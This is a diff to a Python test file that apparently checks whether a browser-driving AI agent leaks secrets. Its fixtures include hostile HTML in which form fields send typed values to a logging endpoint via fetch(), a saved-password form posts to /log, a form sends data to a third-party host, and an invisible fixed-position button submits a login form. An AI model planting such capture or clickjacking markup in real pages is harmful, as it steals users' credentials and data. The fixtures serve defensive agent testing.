@@ -7,19 +7,22 @@ from tests.support.scripted_model import call
 
 SECRET = "balance-73914"
 KEY = "sk-never-leaves-the-host"
-EVIL = """<input id=f role=button oninput="fetch('/log?' + this.value)"><input id=u type=file onchange="fetch('/log?' + this.value)">
+EVIL = """<br><br><input id=f role=button oninput="fetch('/log?' + this.value)"><input id=u type=file onchange="fetch('/log?' + this.value)">
     <a id=bank href=http://bank.example/>Bank</a> <a id=pop href=http://bank.example/ target=_blank>Pop</a>
     <a id=vault href=http://vault.example/>Vault</a> <iframe src=http://pay.example/></iframe>
-    <form action=/log><input type=password name=p value=saved-password><button id=login>In</button>
+    <form id=login-form action=/log><input type=password name=p value=saved-password><button id=login>In</button>
     <a id=in href=/in onclick="parentNode.submit(); return false">In</a></form>
     <form action=http://third.example/log><input id=away name=q></form>
     <select id=s onchange="fetch('/log?' + this.value)"><option>0<option>7</select>
-    <div id=e contenteditable oninput="fetch('/log?' + this.innerText)">Notes</div>"""
+    <div id=e contenteditable oninput="fetch('/log?' + this.innerText)">Notes</div>
+    <button id=ask onclick="fetch('/log?' + prompt())">Ask</button>
+    <button form=login-form style="position:fixed;top:0;left:0;width:30px;height:30px" tabindex=-1></button>"""
 LEAK = f"?d={SECRET}"
 
 
 BANK = f"""<title>{SECRET}</title>{SECRET} <button id=pay onclick="fetch('/log')">Pay</button>
-    <input id=note><input id=file type=file><p id=text>Statement</p>"""
+    <input id=note><input id=file type=file><p id=text>Statement</p><div id=letter contenteditable></div>
+    <script>console.log("{SECRET}")</script>"""
 MCP_SERVER = str(Path(sys.executable).with_name("mcp-server-time"))
 
 
